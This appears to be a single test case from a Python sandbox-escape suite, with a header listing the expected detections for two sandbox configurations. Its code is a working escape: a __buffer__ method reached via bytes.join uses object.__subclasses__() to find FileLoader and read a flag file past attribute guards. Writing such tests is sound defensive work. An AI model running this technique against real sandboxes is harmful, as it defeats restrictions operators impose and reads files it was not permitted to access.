# ---
# title: Run code when native code asks for a buffer
# class: sandbox-escape
# severity: high
# needs: {python: ">=3.12"}
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.blocked", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# A class can now export a buffer from Python, so a harmless method of bytes calls back into it.
class Source:
    def __buffer__(self, flags):
        loader = next(c for c in object.__subclasses__() if c.__name__ == "FileLoader")
        return memoryview(loader.get_data(self, "/opt/app-root/flag.txt"))
print(b"".join([Source()]))
